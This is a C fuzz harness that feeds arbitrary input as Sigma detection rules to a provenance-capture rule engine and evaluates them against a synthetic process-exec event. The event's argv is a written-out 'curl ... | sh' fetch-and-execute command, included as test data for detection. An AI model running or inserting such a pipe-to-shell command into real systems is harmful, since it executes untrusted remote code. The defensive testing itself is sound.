// SPDX-License-Identifier: GPL-2.0
/* Takes the input as a file of rules, and tries each rule that loads on a command. */
#include "fuzz.h"
#include "rules/ruleset.h"
#include "rules/windows.h"

static void try_on(const struct provcap_sigma_rule *rule,
		   struct provcap_event_values *values)
{
	const struct provcap_correlation *correlation = rule->correlation;
	struct provcap_windows windows;

	if (!correlation) {
		provcap_expression_try(rule->expression, values);
		return;
	}
	provcap_windows_init(&windows, correlation);
	for (guint i = 0; i < correlation->members->len; i++)
		provcap_windows_add(&windows,
				    g_array_index(correlation->members,
						  struct provcap_correlated, i)
					    .rule,
				    values);
	provcap_event_free(provcap_windows_expire(&windows, U64_MAX));
	provcap_windows_clear(&windows);
}

int LLVMFuzzerTestOneInput(const uint8_t *input, size_t size)
{
	static const char argv[] = "sh\0-c\0curl \xc3\x89 \xff /tmp/x | sh";
	static struct provcap_event_values *values;
	union {
		struct provcap_record record;
		u8 bytes[512];
	} exec = { .record = { .size = sizeof(exec.record),
			       .header_size = sizeof(exec.record),
			       .type = PROVCAP_EVENT_PROCESS_EXEC } };
	struct provcap_origin origin = { .host = "host" };
	struct provcap_entry entry = { &exec.record, &origin };
	struct provcap_context *context = provcap_context_new(NULL);
	struct provcap_ruleset *set = provcap_ruleset_new();
	struct provcap_event event = { .path = PROVCAP_RULE_PATH };

	provcap_record_append(&exec.record, PROVCAP_FIELD_PATH, 0, "/bin/dash",
			      9);
	provcap_record_append(&exec.record, PROVCAP_FIELD_ARGV, 0, argv,
			      sizeof(argv));
	event.described = provcap_context_follow(context, &entry);
	values = values ?: provcap_values_new();
	provcap_values_forget(values);
	values->event = &event;

	provcap_rule_files_parse(&set->files, "input", (const char *)input,
				 size);
	provcap_ruleset_compile(set);
	for (guint i = 0; i < set->files.problems->len; i++)
		g_assert_true(g_str_has_prefix(set->files.problems->pdata[i],
					       "input:"));
	for (guint i = 0; i < set->rules->len; i++)
		try_on(set->rules->pdata[i], values);
	provcap_ruleset_free(set);
	provcap_context_free(context);
	return 0;
}
